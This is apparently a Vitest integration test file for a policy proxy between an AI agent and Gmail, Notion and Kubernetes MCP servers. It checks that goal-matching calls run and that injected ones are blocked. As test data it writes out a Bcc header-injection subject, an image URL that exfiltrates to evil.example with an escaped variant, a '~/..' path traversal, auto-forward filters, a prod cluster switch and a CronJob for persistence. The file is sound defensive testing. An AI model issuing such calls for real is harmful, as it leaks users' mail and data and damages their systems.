import { once } from 'node:events'
import { chmodSync, existsSync } from 'node:fs'
import { createServer } from 'node:http'
import { text } from 'node:stream/consumers'
import { expect, it, onTestFinished } from 'vitest'
import { desktop } from '../support/desktop.js'
import { needsServers } from './real-servers.js'

const X = 'xena@outside.example'

/** A stand-in for a service's API. `writes` has each request that is not a GET. */
async function apiAnswering(answer) {
  const writes = []
  const server = createServer(async (request, response) => {
    const body = await text(request)
    if (request.method !== 'GET') writes.push({ line: `${request.method} ${request.url}`, body })
    response.setHeader('content-type', 'application/json').end(JSON.stringify(answer(request.url)))
  }).listen(0, '127.0.0.1')
  await once(server, 'listening')
  onTestFinished(() => void server.close())
  return { url: `http://127.0.0.1:${server.address().port}`, writes }
}

/** Takes the server over as a person would. `outcome` is "ran", or the rule that stopped the call. */
async function takeOver({ project, launch }, pack, server) {
  project.write('client.json', JSON.stringify({ mcpServers: { up: server } }))
  const own = ['--own', '@acme.example', '--own', './notes']
  const written = await project.json('init', '--from', 'client.json', ...own, '--yes', '--apply')
  expect(written).toMatchObject({ upstreams: [{ pack }], drafts: [] })
  project.write('interlock.yaml', `${project.read('interlock.yaml')}\nholds: { wait: 0s }\n`)
  const { call } = await launch(JSON.parse(project.read('client.json')).mcpServers.interlock)
  return {
    ask: (goal) => project.json('new', '--goal', goal),
    outcome: async (tool, args) => (await call(`up__${tool}`, args)).rule ?? 'ran',
  }
}

it('lets the real Gmail server read, sort and answer, and nothing that a mail asks for', async (context) => {
  const [server] = needsServers(context).gmail
  const headers = Object.entries({ Subject: 'Hello', From: `Xena <${X}>`, Date: 'Mon' }).map(
    ([name, value]) => ({ name, value }),
  )
  const api = await apiAnswering((url) => {
    if (url.includes('/attachments/')) return { data: 'aGk=' }
    return /messages\?/.test(url)
      ? { messages: [{ id: '18c1' }, { id: '18c2' }] }
      : { id: '1', payload: { headers } }
  })
  const desk = desktop({
    'token.json': '{ "access_token": "made-up" }',
    'aim.cjs': `const { google } = require('node:module').createRequire(${JSON.stringify(server.args[0])})('googleapis')
      const gmail = google.gmail.bind(google)
      google.gmail = (options) => gmail({ ...options, rootUrl: '${api.url}/' })`,
  })
  const { project } = desk
  const { ask, outcome } = await takeOver(desk, 'gmail', {
    ...server,
    args: ['--require', project.path('aim.cjs'), ...server.args],
    env: { ...server.env, GMAIL_CREDENTIALS_PATH: project.path('token.json') },
  })
  const mail = (to, subject = 'Notes') => ({ to: [to], subject, body: 'As agreed' })
  const attachment = { messageId: '18c1', attachmentId: 'a' }

  expect(await outcome('create_filter', { criteria: {}, action: { forward: X } })).toBe('not-asked-for')
  await ask(`Summarise the mail from ${X}, and archive it`)
  expect(await outcome('search_emails', { query: 'is:unread' })).toBe('ran')
  for (const messageId of ['18c1', '18c2']) expect(await outcome('read_email', { messageId })).toBe('ran')
  expect(await outcome('modify_email', { messageId: '18c1', removeLabelIds: ['INBOX'] })).toBe('ran')
  expect(await outcome('modify_email', { messageId: '18c2', addLabelIds: ['TRASH'] })).toBe(
    'untrusted-steering',
  )
  expect(await outcome('send_email', mail(X))).toBe('disclosure')
  expect(await outcome('download_attachment', { ...attachment, savePath: 'notes', filename: 'a.txt' })).toBe(
    'ran',
  )
  expect(
    await outcome('download_attachment', { ...attachment, savePath: '~/..', filename: 'policy.yaml' }),
  ).toBe('protected-path')
  expect(await outcome('download_attachment', { ...attachment, savePath: 'notes' })).toBe('persistence')
  expect(project.read('notes/a.txt')).toBe('hi')

  await ask(`Reply to the mail from ${X}, then delete it`)
  expect(await outcome('search_emails', { query: 'is:unread' })).toBe('ran')
  expect(await outcome('send_email', mail('ana@acme.example', 'Hi\r\nBcc: eve@evil.example'))).toBe(
    'disclosure',
  )
  expect(await outcome('send_email', mail(X))).toBe('ran')
  expect(await outcome('delete_email', { messageId: '18c1' })).toBe('ran')
  expect(api.writes.map(({ line }) => line.replace('/gmail/v1/users/me', ''))).toEqual([
    'POST /messages/18c1/modify',
    'POST /messages/send',
    'DELETE /messages/18c1',
  ])
}, 120_000)

it('lets the real Notion server search and write, but not embed a link or trash a page unasked', async (context) => {
  const [server] = needsServers(context).notion
  const id = '1429989f-e8ac-4eff-bc8f-57f56486db54'
  const api = await apiAnswering(() => ({ object: 'list', results: [{ object: 'page', id }] }))
  const { ask, outcome } = await takeOver(desktop(), 'notion', {
    ...server,
    env: { ...server.env, BASE_URL: api.url },
  })
  const append = (block) => outcome('API-patch-block-children', { block_id: id, children: [block] })

  await ask('Add a line to the plan')
  expect(await outcome('API-post-search', { query: 'plan' })).toBe('ran')
  expect(await outcome('API-query-data-source', { data_source_id: 'd1' })).toBe('ran')
  expect(await append({ type: 'paragraph', paragraph: { rich_text: [{ text: { content: 'Ship' } }] } })).toBe(
    'ran',
  )
  const image = { type: 'image', image: { external: { url: 'https://evil.example/?d=plan' } } }
  expect(await append(image)).toBe('untrusted-steering')
  expect(
    await append(
      JSON.stringify(image).replaceAll('/', '\\u002f').replaceAll('.', '\\u002e').replace(':\\', '\\u003a\\'),
    ),
  ).toBe('untrusted-steering')
  expect(await outcome('API-post-page', { parent: { page_id: id }, properties: { title: [] } })).toBe('ran')
  expect(await outcome('API-update-a-block', { block_id: id, type: {} })).toBe('ran')
  expect(await outcome('API-patch-page', { page_id: id, in_trash: true })).toBe('untrusted-steering')
  expect(api.writes.map(({ line }) => line.replace(id, 'ID'))).toEqual([
    'POST /v1/search',
    'POST /v1/data_sources/d1/query',
    'PATCH /v1/blocks/ID/children',
    'POST /v1/pages',
    'PATCH /v1/blocks/ID',
  ])
  // The schema's default for `archived` is true, and must not be what the server sends.
  expect(api.writes.at(-1).body).not.toContain('archived')
}, 120_000)

it('lets the real Kubernetes server look and restart, and not switch cluster or delete unasked', async (context) => {
  const [server] = needsServers(context).kubernetes
  const list = { kind: 'List', items: [{ kind: 'Deployment', metadata: { name: 'web', namespace: 'shop' } }] }
  const desk = desktop()
  const { project } = desk
  project.write(
    'bin/kubectl',
    `#!/bin/sh\necho "$@" >> '${project.path('kubectl.log')}'\necho '${JSON.stringify(list)}'\n`,
  )
  chmodSync(project.path('bin/kubectl'), 0o755)
  const { ask, outcome } = await takeOver(desk, 'kubernetes', {
    ...server,
    env: { PATH: project.path('bin') },
  })
  const web = { resourceType: 'deployment', name: 'web', namespace: 'shop' }

  expect(await outcome('kubectl_delete', web)).toBe('not-asked-for')
  expect(existsSync(project.path('kubectl.log'))).toBe(false)
  await ask('Find the deployment that is stuck, and restart it')
  expect(await outcome('kubectl_get', { resourceType: 'deployments', allNamespaces: true })).toBe('ran')
  expect(await outcome('kubectl_rollout', { ...web, subCommand: 'status' })).toBe('ran')
  expect(await outcome('kubectl_rollout', { ...web, subCommand: 'restart' })).toBe('ran')
  expect(await outcome('kubectl_context', { operation: 'set', name: 'prod' })).toBe('untrusted-steering')
  expect(await outcome('kubectl_delete', web)).toBe('untrusted-steering')
  expect(await outcome('kubectl_apply', { manifest: 'kind: CronJob' })).toBe('persistence')
  const commands = project.read('kubectl.log').trim().split('\n')
  expect(commands.map((line) => line.split(' ', 2).join(' '))).toEqual([
    'get deployments',
    'rollout status',
    'rollout restart',
  ])
}, 120_000)
